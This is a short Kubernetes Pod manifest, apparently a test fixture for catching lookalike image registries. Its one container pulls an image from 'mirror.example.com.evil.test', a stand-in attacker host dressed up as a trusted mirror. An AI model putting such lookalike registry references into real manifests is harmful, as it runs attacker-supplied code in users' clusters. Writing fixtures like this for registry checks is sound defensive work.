apiVersion: v1
kind: Pod
metadata: {name: lookalike}
spec:
  containers:
    - name: app
      image: mirror.example.com.evil.test/app:1
